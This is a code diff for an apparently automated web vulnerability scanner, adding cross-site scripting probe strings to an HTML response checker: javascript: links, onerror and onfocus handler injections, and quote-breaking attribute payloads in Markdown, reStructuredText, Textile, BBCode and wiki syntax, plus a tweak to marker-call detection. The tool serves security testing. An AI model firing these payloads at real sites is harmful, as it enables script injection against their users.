@@ -33,6 +33,28 @@ _POLICY = "content-security-policy"
 _TAG = re.compile(r"<([a-zA-Z]\w*)\b.*</\1|<[a-zA-Z][^<>@]*\s[\w-]+=|<(br|hr)\b", re.DOTALL)
 _JSON_OR_MARKDOWN = re.compile(r'\A\s*(\{\s*"|\[\s*["{])|^```', re.MULTILINE)
 _CALL = f"{MARKER}()"
+# A call with no brackets or quotes, which would end a link in most formats.
+_TAGGED_CALL = f"{MARKER}%60%60"
+# For text that the code turns into HTML.
+_CONVERTED = (
+    # Markdown.
+    f"[x](javascript:{_CALL})",
+    f"[x](javascript:{_TAGGED_CALL})",
+    f"<javascript:{_CALL}>",
+    f'![x" onerror="{_CALL}](x)',
+    f'![x](x"onerror="{_CALL})',
+    f'[x](x){{: onfocus="{_CALL}"}}',
+    # reStructuredText, Textile, BBCode and wikis.
+    f"`x <javascript:{_CALL}>`_",
+    f".. raw:: html\n\n   <img src=x onerror={_CALL}>",
+    f'"x":javascript:{_TAGGED_CALL}',
+    f"[url=javascript:{_CALL}]x[/url]",
+    f'[img]x" onerror="{_CALL}[/img]',
+    f"[[javascript:{_CALL}|x]]",
+    # Addresses that are made into links, or checked for `://`.
+    f'http://x.invalid/"onfocus="{_CALL}',
+    f"javascript://x.invalid/%0A{_CALL}",
+)
 
 
 class Gain(NamedTuple):
@@ -59,7 +81,10 @@ class Html(ResponseOracle):
             f"1+{_CALL}",
             f"${{{_CALL}}}",
         )
+        # JSON and `repr` put a backslash before a quote, which means nothing to HTML, and unbalances what follows.
+        yield from (f"{quote} onfocus={_CALL} x" for quote in "\"'")
         yield from (f"</script>{image}", f"--></title></textarea></style></noscript></select>{image}")
+        yield from _CONVERTED
         yield from (f"<scr<script>ipt>{_CALL}</scr</script>ipt>", f"<ScRiPt>{_CALL}</ScRiPt>", f"<{MARKER}>")
 
     def can_judge(self, seen: Observation) -> bool:
@@ -153,7 +178,7 @@ def parsed(page: str) -> Any:
 
 def _gains_of(element: Any) -> Iterator[Gain]:
     tag = element.tag.rpartition("}")[2].lower()
-    called = (f"{MARKER}(", f"{MARKER}`")
+    called = (f"{MARKER}(", f"{MARKER}`", f"{MARKER}%60")
     if tag == "script" and _SCRIPT_TYPES.fullmatch(element.get("type", "").strip().lower()):
         if "src" not in element.attrib and syntax.calls_marker(element.text or ""):
             yield Gain("script", "script code", called, element.get("nonce"))
